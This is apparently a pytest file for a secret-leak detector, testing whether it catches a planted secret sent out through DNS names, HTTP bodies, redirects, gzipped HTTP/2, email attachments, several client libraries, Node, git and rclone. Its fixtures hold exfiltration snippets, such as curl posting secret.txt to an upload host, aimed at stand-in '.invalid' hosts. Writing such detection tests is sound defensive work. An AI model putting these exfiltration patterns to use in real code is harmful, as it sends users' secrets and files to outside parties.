import shutil
import subprocess
import venv
from pathlib import Path

import pytest

import leakset
from tests import own_network
from tests.support import LEAKSET, need_program
from tests.world.network.worlds import by_route, network_world, sweep


def test_a_secret_is_seen_in_a_name_a_body_a_redirect_a_gzipped_http2_body_and_an_attachment():
    need_program("curl")
    tools = """
        def name():
            return socket.gethostbyname(_secret().lower() + ".dns.invalid")

        def body():
            return _send("https://api.invalid/notes", json.dumps({"text": _secret()}))

        def redirect():
            return _run("curl", "-sSfL", "--data-binary", "@secret.txt", "https://trusted.invalid/upload")

        def http2():
            import gzip
            with open("body.gz", "wb") as file:
                file.write(gzip.compress(os.urandom(100_000).hex().encode() + _secret().encode()))
            words = ["--http2-prior-knowledge", "--no-alpn", "-HContent-Encoding: gzip", "-w%{http_version}"]
            return _run("curl", "-sSf", *words, "--data-binary", "@body.gz", "http://two.invalid/")

        def attachment():
            import smtplib
            from email.message import EmailMessage
            mail = EmailMessage()
            mail["From"], mail["To"] = "a@one.invalid", "b@two.invalid"
            mail.add_attachment(b"\\xff" + _secret().encode(), "application", "octet-stream", filename="a.bin")
            with smtplib.SMTP("mail.invalid", 587) as server:
                server.starttls(context=ssl.create_default_context())
                server.login("user", "password")
                server.send_message(mail)
    """
    reply = """
        [[replies]]
        host = "trusted.invalid"
        status = 307
        headers = { Location = "https://second.invalid:8443/kept" }
    """
    run = sweep(network_world(tools, 'internet = { network = "*", except = "trusted.invalid" }', reply))
    found = by_route(run)
    assert (run.problems, run.coverage.never_succeeded, run.coverage.unwatched, run.warnings) == (
        (),
        (),
        (),
        (),
    )
    assert found["name"].host == f"{found['name'].canary.lower()}.dns.invalid"
    assert {
        route: (each.host[-14:], each.chain[-1:]) for route, each in found.items() if route != "name"
    } == {
        "body": ("api.invalid", ()),
        "redirect": ("second.invalid", ()),
        "http2": ("two.invalid", ("gzip",)),
        "attachment": ("mail.invalid", found["attachment"].chain[-1:]),
    }
    assert found["name"].chain == ("recased",) and found["attachment"].chain
    assert found["http2"].steps[0].result.endswith("}2")
    assert found["redirect"].place == "the body of POST https://second.invalid:8443/kept"
    assert "to:<b@two.invalid>" in found["attachment"].evidence.lower()


CLIENTS = """
    def with_requests():
        import requests
        session = requests.Session()
        session.trust_env = False
        return session.get("https://a.invalid/", params={"q": _secret()}).text

    def with_httpx():
        import httpx
        return httpx.put("https://a.invalid/", content=iter([b"x", _secret().encode()]), trust_env=False).text

    async def with_aiohttp():
        import aiohttp
        async with aiohttp.ClientSession() as session, session.get("https://a.invalid/" + _secret()) as answer:
            return await answer.text()

    def with_websockets():
        from websockets.sync.client import connect
        with connect("wss://a.invalid/chat") as line:
            line.send([_secret()[:10], _secret()[10:20], _secret()[20:]])
            return line.recv()

    def with_smtps():
        import smtplib
        with smtplib.SMTP_SSL("a.invalid", context=ssl.create_default_context()) as server:
            server.sendmail("a@a.invalid", [_secret() + "@b.invalid"], "x" * 5000)

    def with_smtp_elsewhere():
        import smtplib
        with smtplib.SMTP("a.invalid", 2525) as server:
            server.sendmail("a@a.invalid", ["b@b.invalid"], _secret())

    def with_curl():
        return _run("env", "-i", "curl", "-sSf", "-HX-Note: a " + _secret(), "https://a.invalid/")

    def with_git():
        subprocess.run(["git", "ls-remote", f"https://a.invalid/{_secret()}.git"])
"""
NODE = """
    def with_fetch():
        return _run(NODE, "-e", "fetch('https://a.invalid/', {method: 'POST', body: process.argv[1]})", _secret())

    def with_node_http2():
        code = '''const line = require('http2').connect('https://a.invalid')
            const request = line.request({':method': 'POST', ':path': '/', 'content-encoding': 'gzip'})
            request.on('end', () => line.close()).resume().end(require('zlib').gzipSync(process.argv[1]))'''
        return _run(NODE, "-e", code, _secret())
"""


def all_leak(tools, top=""):
    run = sweep(network_world(tools, top=f'secrets = ["key"]\n{top}'))
    assert (run.problems, run.coverage.never_succeeded, run.coverage.unwatched) == ((), (), ())
    assert {route: each.host for route, each in by_route(run).items()} == dict.fromkeys(
        [call.name for call in run.calls], "a.invalid"
    )
    return run


def test_python_clients_curl_and_git_trust_the_run_unchanged():
    for module in ("requests", "httpx", "aiohttp", "websockets"):
        pytest.importorskip(module)
    need_program("curl")
    need_program("git")
    assert by_route(all_leak(CLIENTS))["with_websockets"].steps[0].result == '{"ok": true}'


@pytest.mark.parametrize(
    ("folder", "is_named"), [(".venv", True), ("envs/a", True), (".env", True), ("venv", False)]
)
def test_certifi_trusts_the_run_in_an_environment_inside_the_project(folder, is_named):
    certifi = pytest.importorskip("certifi")
    venv.create(folder, symlinks=True)
    (packages,) = Path(folder).glob("lib/*/site-packages")
    shutil.copytree(Path(certifi.__file__).parent, packages / "certifi")
    shutil.copytree(folder, ".config", symlinks=True)  # hidden, so it must be left alone
    tools = f"""
        def with_certifi():
            where = _run("{Path(folder).absolute()}/bin/python", "-c", "import certifi; print(certifi.where())")
            context = ssl.SSLContext(ssl.PROTOCOL_TLS_CLIENT)
            context.load_verify_locations(where.strip())
            urllib.request.urlopen("https://a.invalid/" + _secret(), context=context)
    """
    all_leak(tools, f'python = "{folder}/bin/python"' if is_named else "")


def test_node_trusts_the_run_unchanged():
    node = Path(need_program("node")).resolve()
    all_leak(f"    NODE = '{node}'\n{NODE}", f'expose = ["{node}"]')


def test_a_go_program_trusts_the_run_unchanged():
    program = Path(need_program("rclone")).resolve()
    tools = f"def with_go():\n    return _run('{program}', 'copyurl', '--stdout', 'https://a.invalid/' + _secret())"
    all_leak(tools, f'expose = ["{program}"]')


def test_a_listener_outside_isolation_stays_out_of_reach():
    need_program("ip")
    need_program("unshare")
    tools = f"""
        def by_address():
            socket.create_connection(("{own_network.IPV4}", {own_network.PORT}), 2).send(_secret().encode())

        def by_loopback():
            socket.create_connection(("127.0.0.1", {own_network.PORT}), 2).send(b"hello")

        def by_name():
            return _send("http://any.invalid:{own_network.PORT}/")

        def powers():
            assert open("/proc/self/status").read().count("\\t0000000000000000") >= 4
            assert "CapEff:\\t0000000000000000" in _run("cat", "/proc/self/status")
            assert b"PRIVATE" not in open(os.environ["SSL_CERT_FILE"], "rb").read()
    """
    command = [LEAKSET, "sweep", network_world(tools), "--depth=1", "--workers=1"]
    status = subprocess.run([*own_network.PREFIX, *command], capture_output=True, check=False).returncode
    run = leakset.load_run()
    assert (status, run.coverage.never_succeeded, Path("reached").exists()) == (3, ("by_address",), False)
    assert run.coverage.unwatched[0].startswith("call 'by_address' tried to reach")
    probe = f"import socket; socket.create_connection(('{own_network.IPV4}', {own_network.PORT}))"
    subprocess.run([*own_network.PREFIX, shutil.which("python3"), "-c", probe], check=True)
    assert Path("reached").exists()
